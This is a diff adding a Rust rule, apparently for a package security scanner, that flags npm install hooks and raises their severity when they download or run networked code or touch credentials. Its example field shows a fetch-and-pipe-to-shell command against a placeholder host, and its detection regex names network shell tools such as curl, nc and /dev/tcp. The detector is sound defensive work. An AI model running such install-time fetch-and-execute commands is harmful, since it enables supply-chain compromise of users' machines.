@@ -1,0 +1,28 @@
+use super::context::Context;
+use super::{Findings, Rule};
+use crate::model::finding::{Analyzer, Severity};
+use super::context::code::credentials_in;
+use crate::model::code::Act;
+use crate::model::pattern::pattern;
+
+pub static RULE: Rule = Rule {
+    id: "install-hook",
+    summary: "Runs code when it is installed",
+    what_it_finds: "A `preinstall`, `install` or `postinstall` script: HIGH if it downloads, runs inline code that \
+        reaches the network or other programs, or names credentials, and otherwise LOW. A script file that it names, \
+        and `setup.py`, are read like any other code.",
+    why_it_matters: "It runs as you before you have decided to use the server.",
+    example: "`\"postinstall\": \"curl https://get.example.test | sh\"`",
+    what_to_do: "Install with scripts turned off, or audit the package by `npx`, which traces them.",
+    analyzer: Analyzer::Source,
+    check,
+};
+
+fn check(context: &Context<'_>, findings: &mut Findings<'_>) {
+    pattern!(ALARMING, r"\b(curl|wget|nc|powershell)\s|base64 -d|/dev/tcp|\s-(e|c|-eval)\s.*(http|child_process|exec|eval|atob|socket)");
+    for deed in context.deeds(&[Act::InstallHook]) {
+        let is_alarming = ALARMING.is_in(&deed.text) || credentials_in(&deed.text, true).is_some();
+        let (severity, why) = if is_alarming { (Severity::High, "building needs nothing like it") } else { (Severity::Low, "it may only be building") };
+        findings.in_code(context, deed, severity, &deed.api, &format!("runs a {} script", deed.api), why).code(&deed.place, "");
+    }
+}
